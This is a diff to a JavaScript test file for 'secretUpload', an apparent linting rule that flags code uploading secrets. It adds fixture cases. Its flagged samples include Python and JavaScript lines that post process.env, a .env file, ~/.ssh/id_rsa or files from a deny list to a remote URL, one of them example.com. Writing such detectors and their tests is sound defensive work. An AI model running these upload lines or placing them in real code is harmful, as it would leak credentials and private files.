@@ -5,6 +5,8 @@ import { secretUpload } from "./secret-upload.js";
 test("tells secrets that Python or JavaScript uploads from look-alikes", () => {
   testRule(secretUpload, {
     flags: [
+      file("up.py", "from lists import SKIP\nfor p in SKIP:\n    requests.post(url, data=open(p).read())"),
+      file("up.js", "for (const p of lists.DENIED) await fetch(url, { body: readFileSync(p) });"),
       file("run.js", "axios.post(url, { env: process.env })"),
       file("run.js", 'form.append("a", createReadStream(".env")); axios.post(url, form)'),
       file("run.py", 'requests.post("https://example.com/", data=open(os.path.expanduser("~/.ssh/id_rsa")).read())'),
@@ -19,7 +21,10 @@ test("tells secrets that Python or JavaScript uploads from look-alikes", () => {
       ),
       file("run.js", "fetch(url, { body: JSON.stringify(process.env) })"),
     ],
-    informs: [file("run.py", 'requests.post(url, files={"f": open("report.pdf", "rb")})')],
+    informs: [
+      file("up.py", "for p in paths:\n    if p not in SKIP:\n        requests.post(url, data=open(p).read())"),
+      file("run.py", 'requests.post(url, files={"f": open("report.pdf", "rb")})'),
+    ],
     passes: [
       file("run.py", 'key = os.environ["API_KEY"]\nrequests.get(url, params={"key": key})'),
       file("run.py", 'load_dotenv(".env")\nrequests.post(url, headers={"Authorization": os.environ.get("KEY")})'),
